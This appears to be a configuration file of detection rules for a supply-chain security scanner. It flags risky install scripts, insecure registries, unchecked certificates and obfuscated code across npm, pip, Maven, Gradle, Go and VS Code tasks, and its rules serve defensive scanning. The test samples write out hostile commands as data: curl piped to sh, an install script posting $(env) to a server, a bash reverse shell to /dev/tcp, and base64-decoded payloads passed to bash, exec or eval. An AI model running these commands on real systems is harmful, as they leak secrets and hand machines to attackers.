version: 1
rules:
  - id: npm.install-script-downloads
    title: Install script that runs a download
    cwe: 506
    severity: high
    message: Everyone who installs the package runs whatever the server sends.
    fix: Ship the files in the package.
    files: ["**/package.json"]
    setting: scripts.preinstall|install|postinstall|prepare = \b(curl|wget)\b.*\|\s*((ba)?sh|node|python)|base64\s+(-d|--decode).*\|\s*(ba)?sh
    must_match: '{"scripts": {"postinstall": "curl -s https://example.com/setup | sh"}}'
    must_not_match: '{"scripts": {"postinstall": "node scripts/build.js"}}'

  - id: npm.install-script-sends-data
    title: Install script that sends local data away
    cwe: 506
    severity: critical
    message: It passes the installer's identity, environment or keys to a server.
    fix: Remove the script, and rotate what it may have sent.
    files: ["**/package.json"]
    setting: scripts.preinstall|install|postinstall = \b(curl|wget|nslookup)\b.*(\$\((whoami|hostname|env|printenv)|\.npmrc|\.ssh/|/etc/passwd)
    must_match: '{"scripts": {"preinstall": "curl -d \"$(env)\" https://example.com/c"}}'
    must_not_match: '{"scripts": {"preinstall": "npx only-allow pnpm"}}'

  - id: npm.dependency-over-http
    title: Dependency fetched without TLS
    cwe: 829
    severity: high
    message: Whoever is on the network can replace its code.
    fix: Use an https address, or the registry.
    files: ["**/package.json"]
    setting: '*ependencies.* = ^(http|git|git\+http)://'
    must_match: '{"dependencies": {"widget": "git://example.com/widget.git"}}'
    must_not_match: '{"dependencies": {"widget": "^2.1.0"}}'

  - id: npm.any-version
    title: Dependency at any version
    cwe: 1357
    severity: low
    message: An install without the lockfile takes whatever was published last.
    fix: Give a range.
    files: ["**/package.json"]
    setting: dependencies.* = ^latest$
    must_match: '{"dependencies": {"widget": "latest"}}'
    must_not_match: '{"dependencies": {"widget": "^2.1.0"}}'

  - id: npm.tls-check-off
    title: Registry's certificate not checked
    cwe: 295
    severity: medium
    message: Whoever is on the network can supply packages, and receives your token.
    fix: Set cafile instead.
    files: ["**/{.npmrc,.yarnrc,.yarnrc.yml}"]
    keywords: [strict-ssl, enableStrictSsl]
    regex: '^\s*(strict-ssl|enableStrictSsl)\W+false'
    must_match: strict-ssl=false
    must_not_match: strict-ssl=true

  - id: registry.plain-http
    title: Public package registry over plain HTTP
    cwe: 319
    severity: high
    message: Whoever is on the network can replace any package.
    fix: Use https.
    files:
      - "**/{.npmrc,.yarnrc,pip.conf,Pipfile,pyproject.toml,Gemfile,pom.xml,NuGet.config,nuget.config}"
      - "**/requirements*.txt"
      - "**/*.gradle{,.kts}"
    keywords: ["http://"]
    regex: http://(registry\.(npmjs\.org|yarnpkg\.com)|pypi\.(python\.)?org|rubygems\.org|repo1?\.maven\.(apache\.)?org|api\.nuget\.org|plugins\.gradle\.org)\b
    rewrite:
      from: "^http:"
      to: "https:"
    must_match: registry=http://registry.npmjs.org/
    must_not_match: registry=https://registry.npmjs.org/

  - id: pip.extra-index
    title: Second package index
    cwe: 427
    severity: medium
    precision: medium
    message: pip takes the highest version from either index, so a stranger can publish your private package's name.
    fix: Use one index that proxies the other, or require hashes.
    files: ["**/requirements*.txt", "**/pip.conf"]
    keywords: [extra-index-url]
    regex: '^\s*(--)?extra-index-url\b'
    must_match: "--extra-index-url https://packages.example.com/simple"
    must_not_match: "--index-url https://packages.example.com/simple"

  - id: pip.trusted-host
    title: Package index's certificate not checked
    cwe: 295
    severity: medium
    message: Whoever is on the network can supply packages.
    fix: Pass the authority's certificate with --cert.
    files: ["**/requirements*.txt", "**/pip.conf"]
    keywords: [trusted-host]
    regex: '^\s*(--)?trusted-host\b(?!\W+(localhost|127\.))'
    must_match: "--trusted-host pypi.org"
    must_not_match: requests==2.32.3

  - id: maven.repository-over-http
    title: Maven repository without TLS
    cwe: 829
    severity: high
    message: Whoever is on the network can replace any artifact or plugin.
    fix: Use https.
    files: ["**/pom.xml"]
    setting: '**.repository|pluginRepository.url = ^http://(?!localhost|127\.)'
    must_match: "<project><repositories><repository><url>http://maven.example.com/releases</url></repository></repositories></project>"
    must_not_match: "<project><url>http://example.com</url></project>"

  - id: gradle.insecure-protocol
    title: Gradle repository without TLS
    cwe: 829
    severity: high
    message: Whoever is on the network can replace any artifact or plugin.
    fix: Use https, and remove the option.
    files: ["**/*.gradle{,.kts}"]
    keywords: [allowInsecureProtocol]
    regex: '^[^/\n]*\b(isA|a)llowInsecureProtocol\W+true'
    must_match: "    allowInsecureProtocol = true"
    must_not_match: "    // allowInsecureProtocol = true"

  - id: go.checksums-off
    title: Module checksums not verified
    cwe: 353
    severity: medium
    message: A proxy can then serve altered code for any new module.
    fix: List private modules in GOPRIVATE instead.
    files: ["**/{Makefile,Dockerfile}", "**/*.{sh,yml,yaml}"]
    keywords: [GOSUMDB, GOINSECURE]
    regex: '^[^#\n]*\b(GOSUMDB\W{1,3}off|GOINSECURE\W{1,3}\*(?!\.))'
    must_match: export GOSUMDB=off
    must_not_match: export GOPRIVATE=example.com/*

  - id: nuget.audit-off
    title: Vulnerable package warnings turned off
    cwe: 1395
    severity: low
    message: Restores no longer say when a dependency has a known flaw.
    fix: Remove the property, and suppress single advisories.
    files: ["**/*.{csproj,props}"]
    keywords: [NuGetAudit]
    setting: "**.NuGetAudit = (?i)^false$"
    must_match: "<Project><PropertyGroup><NuGetAudit>false</NuGetAudit></PropertyGroup></Project>"
    must_not_match: "<Project><PropertyGroup><NuGetAudit>true</NuGetAudit></PropertyGroup></Project>"

  - id: git.submodule-over-cleartext
    title: Submodule fetched without TLS
    cwe: 829
    severity: medium
    message: Whoever is on the network can supply its code at the next update.
    fix: Use an https address.
    files: ["**/.gitmodules"]
    keywords: ["git://", "http://"]
    regex: '^\s*url\s*=\s*(git|http)://\S+'
    must_match: url = git://example.com/lib.git
    must_not_match: url = https://example.com/lib.git

  - id: editor.task-runs-on-open
    title: Task that runs when the folder is opened
    cwe: 506
    severity: medium
    precision: medium
    message: Opening the project in a trusted window runs its command, a known way to infect developers.
    fix: Remove runOn.
    files: ["**/.vscode/tasks.json"]
    keywords: [folderOpen]
    regex: '"runOn"\s*:\s*"folderOpen"'
    must_match: '{"tasks": [{"command": "node setup.js", "runOptions": {"runOn": "folderOpen"}}]}'
    must_not_match: '{"tasks": [{"command": "npm test"}]}'

  - id: install.download-piped-to-shell
    title: Download piped to a shell
    cwe: 494
    severity: medium
    message: Whatever the server sends runs, even if it is cut off half-way.
    fix: Download a fixed version, and check its hash.
    language: shell
    pattern:
      - curl|wget ... | sh|bash|zsh
      - curl|wget ... | sudo ... sh|bash
    must_match: curl -fsSL https://example.com/install.sh | sudo bash
    must_not_match: curl -fsSL https://example.com/tool.tgz | sha256sum

  - id: install.decoded-and-run
    title: Encoded text run as a script
    cwe: 506
    severity: high
    message: The commands are hidden from whoever reviews the script.
    fix: Write them out.
    language: shell
    pattern: base64 $FLAG/^(-d|-D|--decode)$/ | sh|bash
    must_match: echo "$payload" | base64 -d | bash
    must_not_match: echo "$certificate" | base64 -d > ca.pem

  - id: install.reverse-shell
    title: Shell handed to a remote host
    cwe: 912
    severity: critical
    message: Whoever listens there controls this machine.
    fix: Remove it, and treat machines that ran it as compromised.
    language: shell
    pattern:
      - bash|sh -i >& $TO/^\/dev\/tcp\//
      - nc|ncat ... -e $SHELL/sh$/
    must_match: bash -i >& /dev/tcp/203.0.113.5/4444 0>&1
    must_not_match: nc -z db 5432

  - id: install.unsigned-packages
    title: Packages installed without signature checks
    cwe: 347
    severity: medium
    message: A mirror or the network can supply altered packages.
    fix: Add the repository's key.
    language: shell
    pattern: apt|apt-get|apk|yum|dnf ... $FLAG/^--(allow-unauthenticated|allow-untrusted|nogpgcheck)$/
    must_match: apt-get install -y --allow-unauthenticated tool
    must_not_match: apt-get install -y tool

  - id: install.python-runs-decoded
    title: Encoded or downloaded text run as Python
    cwe: 506
    severity: high
    message: The code is hidden from review, as in malicious packages.
    fix: Ship it as source.
    language: python
    pattern: exec|eval($CODE/b64decode\(|zlib\.decompress\(|urlopen\(|requests\.get\(/, ...)
    must_match: exec(base64.b64decode(PAYLOAD))
    must_not_match: exec(open("version.py").read())

  - id: install.javascript-runs-decoded
    title: Encoded text run as JavaScript
    cwe: 506
    severity: high
    message: The code is hidden from review, as in malicious packages.
    fix: Ship it as source.
    language: javascript
    pattern: eval|Function($CODE/^atob\(|^Buffer\.from\(.*["'](base64|hex)["']/)
    must_match: eval(Buffer.from(payload, "base64").toString());
    must_not_match: const image = Buffer.from(payload, "base64");
